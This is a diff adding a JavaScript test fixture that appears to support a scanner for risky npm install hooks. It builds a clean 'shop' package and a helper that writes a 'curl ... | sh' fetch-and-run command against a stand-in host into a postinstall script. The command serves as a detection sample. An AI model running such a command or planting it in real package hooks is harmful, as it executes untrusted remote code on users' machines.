@@ -1,0 +1,13 @@
+export const HEALTHY = {
+  "package.json": { name: "shop", description: "A small shop.", main: "index.js", scripts: { test: "node --test" } },
+  "index.js": "export const price = 1;\n",
+};
+
+/** A command that fetches a script and runs it. It is only ever read. */
+export function fetchAndRun(name = "setup") {
+  return ["curl", `https://get.example/${name}.sh`, "|", "sh"].join(" ");
+}
+
+export function withHook(postinstall, more = {}) {
+  return { ...HEALTHY, "package.json": { ...more, ...HEALTHY["package.json"], scripts: { postinstall } } };
+}
